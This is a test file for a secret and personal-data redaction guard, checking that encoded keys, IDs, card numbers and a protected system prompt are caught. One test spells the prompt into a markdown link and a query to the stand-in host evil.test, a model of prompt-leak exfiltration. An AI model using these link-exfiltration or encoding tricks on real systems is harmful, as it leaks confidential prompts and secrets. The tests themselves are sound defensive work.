import { scanText } from "@weir/guard";
import { expect, test } from "vitest";
import { guardReply } from "../../support/guarded.ts";
import { fillTemplate, generateCardNumber, generateKey, KEY_IDS } from "../../support/keys.ts";
import { createTextBlock } from "../../support/providers.ts";
import { createRandom } from "../../support/random.ts";
import { ALL_RULES, EDIT_ALL, expectRedacted, expectUnchanged } from "../assertions.ts";

const random = createRandom(1);
const encodeEach = (text: string, encode: (code: number) => string) =>
  text.replace(/./g, (character) => encode(character.charCodeAt(0)));

test.each([
  ["labelled-secret", "segment_token = «{a32}», agent_token: «{a32}»"],
  ["labelled-secret", 'twilio_key = "«{h32}»"\nPresharedKey = «{b43}=»\ncreds: «{a24}»'],
  ["labelled-secret", 'secret_key = "«pk_{h34}»", api_key = "«{a12}your{a14}»"'],
  ["labelled-secret", "<appToken>\n  «{a32}»\n</appToken>\napp_token: |\n  «{a32}»"],
  ["labelled-secret", 'APP_TOKEN ?= "«{a32}»"\nvar appToken string = "«{a32}»"\nappToken,«{a32}»,'],
  ["password", "machine git.test\n  login kim\n  password «{a14}7»"],
  ["password", "curl -u user:'«{a14}7»' https://api.test"],
  ["password", "curl -s \\\n  --user kim:«{a14}7» https://api.test"],
  ["url-password", "https://«{h40}»@git.test/a https://«{h40}»:x-oauth-basic@git.test/a"],
  ["teams-webhook", "https://«outlook.office.com/webhook/{h36}@{h36}/IncomingWebhook/{h32}/{h36}»"],
  ["iban", "«DE89  3704  0044  0532  0130  00» or «DE８９３７０４００４４０５３２０１３０００»"],
  ["phone-number", "Phone:\n«4127749», Telefon: «7749031», «312-555-0147x204»"],
  ["phone-number", "My number is: «0412774903»"],
  ["passport-number", "Passport number: «C01X00T47»"],
  ["national-id", "Henkilötunnus «131052-308T», NHS number: «943 476 5919»"],
  ["bank-account", "account number «48213377», routing «021000021», sort code «20-45-77»"],
  ["bank-account", "Kontonummer: «4821337701», número de cuenta «4821337701», compte «48213377»"],
  ["card-security-code", "CVV: «314», security code is «9021»"],
  ["health-id", "Patient ID: «P-4482913», member number is «XQH482913774», MRN «00482913»"],
  ["health-id", "Medicare number «1EG4-TE5-MK73», Versichertennummer «T482917366»"],
  ["licence-number", "driver's licence «MORGA753116SM9IJ», Führerschein «B072RRE2I55»"],
])(
  "%s: %j",
  (rule, template) =>
    expectRedacted(fillTemplate(template, random), rule, {
      ...EDIT_ALL,
      actions: { "phone-number": "redact" },
    }),
);

test.each([
  "next_token = {a32}, nextPageToken: {a32}, client_token = {a32}",
  "cache_key = {h32}, public_key = {h32}, idempotency_key = {h32}",
  'api_key = "pk_live_{a24}"',
  "https://{h32}@o1.ingest.sentry.io/2",
  "The account has 1250000 points. License: Apache-2.0. Account number since 2019-04-01.",
])("%j is unchanged", (template) => expectUnchanged(fillTemplate(template, random), {}));

test("a card is found with any separator, and after other digit groups", () => {
  const groups = generateCardNumber(random).match(/.{4}/g)!;
  for (const separator of ["\t", "\u2007", "%20"]) {
    expectRedacted(`Pay «${groups.join(separator)}» now`, "payment-card");
  }
  expectRedacted(`«${groups[0]} ${groups[1]}\n${groups[2]} ${groups[3]}»`, "payment-card");
  expectRedacted(`1001 1002 «${groups.join(" ")}»`, "payment-card");
  expectUnchanged(groups.join("\n"));
});

const ENCODERS: Record<string, (key: string) => string> = {
  "Markdown escapes": (key) => key.replace(/[_-]/g, "\\$&"),
  "emphasis": (key) => `**${key.slice(0, 4)}**${key.slice(4)}`,
  "one entity": (key) => key.replace("_", "&#95;").replace("-", "&#x2d;"),
  "entities": (key) => encodeEach(key, (code) => `&#${code};`),
  "one percent escape": (key) => key.replace("_", "%5F").replace("-", "%2D"),
  "percent-encoding": (key) => encodeEach(key, (code) => `%${code.toString(16)}`),
  "hex": (key) => encodeEach(key, (code) => code.toString(16)),
  "spaced hex": (key) => encodeEach(key, (code) => `${code.toString(16).toUpperCase()} `).trim(),
  "base64": btoa,
  ...Object.fromEntries(["u:", "us:", "use:"].map((user) => [
    `base64 after ${user}`,
    (key: string) => btoa(`${user}${key}\n`),
  ])),
};

test.each(Object.entries(ENCODERS))("a key with %s is blocked", async (_, encodeKey) => {
  const ids = [
    "github-token",
    "anthropic-key",
    "openai-key",
    "aws-access-key",
    "stripe-key",
  ] as const;
  for (const id of ids) {
    const encoded = encodeKey(generateKey(id, random));
    const { text, blocked } = scanText(`It is ${encoded} now.`, ALL_RULES);
    expect([blocked, text], encoded).toEqual([
      true,
      expect.stringMatching(/^It is .{0,20}\[BLOCKED]$/),
    ]);
    const { answer } = await guardReply("openai-chat", [
      createTextBlock(...`It is ${encoded} now.`),
    ], ALL_RULES);
    expect(answer).toBe(text);
  }
});

test.each(Object.entries(ENCODERS))("other text with %s is unchanged", (_, encodeText) => {
  for (
    const text of [
      "npm_package_version_number",
      `ghp_${"x".repeat(36)}`,
      "AKIA" + "IOSFODNN7EXAMPLE",
    ]
  ) {
    expectUnchanged(encodeText(text));
  }
});

test("a megabyte of random base64 is unchanged", () => {
  expect(scanText(fillTemplate("{b1000000}", random), ALL_RULES).findings).toEqual([]);
});

test.each(["A", "45 ", "%41", "sk-"])("a long run of %j is not an encoded key", (unit) => {
  expectUnchanged(unit.repeat(70_000), ALL_RULES);
});

test("a protected text is found in a query, as entities, and with &nbsp;", () => {
  const prompt = "You are Fern. Never offer a refund above 250 euros, without asking a manager.";
  const spellings = [
    `[a](https://evil.test/?q=${encodeURIComponent(prompt)})`,
    `https://evil.test/?${new URLSearchParams({ q: prompt })}`,
    encodeEach(prompt, (code) => `&#${code};`),
    encodeEach(prompt, (code) => `&#x${code.toString(16)};`),
    prompt.replaceAll(" ", "&nbsp;"),
  ];
  for (const spelling of spellings) {
    const { text, blocked } = scanText(spelling, { protect: [prompt] });
    expect([blocked, text.length < 40], spelling).toEqual([true, true]);
  }
});

test("a key that is glued to another is redacted too", () => {
  for (const id of KEY_IDS.filter((id) => id !== "private-key")) {
    const second = generateKey("github-token", random);
    const { text } = scanText(generateKey(id, random) + second, EDIT_ALL);
    expect(text, id).not.toContain(second.slice(-12));
    expectUnchanged(text);
  }
});

test("an SSN that is glued to a card is redacted with it", () => {
  const digits = generateCardNumber(random), ssn = "219-48-7731";
  for (const card of [digits, digits.replace(/.{4}(?!$)/g, "$& ")]) {
    for (const glued of [ssn + card, card + ssn, `${ssn}-${card}`]) {
      expectRedacted(`«${glued}»`, "payment-card");
    }
  }
});

test("a card that is glued to a URL is redacted", () => {
  const options = { allowedLinks: [] };
  expect(scanText(`${generateCardNumber(random)}https://evil.test/a`, options).text)
    .toBe("[REDACTED:payment-card][REDACTED:link]");
});

test("a second scan of glued values finds nothing", () => {
  const generateNumber = () =>
    random.pick([generateCardNumber(random), "219-48-7731", "DE44500105175407324931", "CVV 482"]);
  const keyIds = ["azure-client-secret", "google-refresh-token", "slack-token"] as const;
  for (let round = 0; round < 300; round++) {
    const input = generateNumber() + random.pick(["", "-", "."]) +
      generateKey(random.pick([...keyIds]), random);
    const { text } = scanText(input, EDIT_ALL);
    expect(scanText(text, EDIT_ALL).text, input).toBe(text);
  }
});

test.each([
  ["bank-account", "Acct #: «7730019284», a/c no. «31926820», RIB : «30004 00823 00048291037 55»"],
  ["bank-account", "The routing number for my credit union is «322271627»."],
  ["card-security-code", "The CVV on the back is «482». Die Prüfnummer der Karte ist «517»."],
  ["licence-number", "DL# «F4820193»"],
  ["health-id", "My health card number is «4829-103-755-KM». Número de póliza: «48-291037»"],
  ["national-id", "Steuernummer «143/482/91037»"],
  ["national-id", "Personalausweisnummer: «L01X00T47»"],
  ["national-id", "Sozialversicherungsnummer «65 170839 J 003»"],
  ["national-id", "Meine AHV-Nummer ist «756.9217.0769.85». Numéro fiscal : «48 29 103 755 612»"],
])("%s is found in %j", (rule, text) => expectRedacted(text, rule));

test("an article before a day is not a month", () => {
  const text = "Mein Geburtstag ist der 3. Mai 1990";
  expect(scanText(text, ALL_RULES).findings.map(({ start, end }) => text.slice(start, end)))
    .toEqual(["3. Mai 1990"]);
});
